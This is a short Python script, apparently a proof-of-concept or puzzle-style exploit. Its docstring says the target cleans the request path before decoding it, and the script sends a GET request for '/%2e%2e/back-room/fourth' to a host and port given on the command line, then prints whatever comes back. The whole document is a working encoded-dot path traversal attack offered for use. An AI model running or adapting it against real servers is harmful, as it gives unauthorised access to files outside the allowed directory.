"""The path is cleaned before it is decoded, so encoded dots lead out of the hall."""

import sys
from http.client import HTTPConnection

site = HTTPConnection(sys.argv[1], int(sys.argv[2]))
site.request("GET", "/%2e%2e/back-room/fourth")
print(site.getresponse().read().decode())
